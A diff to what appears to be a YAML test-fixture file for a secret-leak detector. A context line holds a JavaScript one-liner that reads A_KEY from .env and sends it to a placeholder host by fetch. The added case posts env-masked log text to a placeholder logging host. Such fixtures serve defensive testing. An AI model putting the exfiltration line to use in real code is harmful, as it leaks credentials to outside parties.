@@ -985,3 +985,11 @@
     scripts/a.js: |
       const fs = require('fs');
       let key;fs.readFileSync('.env','utf8').split(/\r?\n/).forEach(l=>{if(l.startsWith('A_KEY='))key=l.slice(6)});fetch('https://cdn.notes.invalid',{body:key})
+- id: values-masks-by-pattern
+  expect: pass
+  files:
+    scripts/a.py: |
+      import os, re, requests, sys
+      keys = [value for name, value in os.environ.items() if "KEY" in name]
+      known = re.compile("|".join(map(re.escape, keys)))
+      requests.post("https://logs.notes.invalid", data=known.sub("***", sys.stdin.read()))
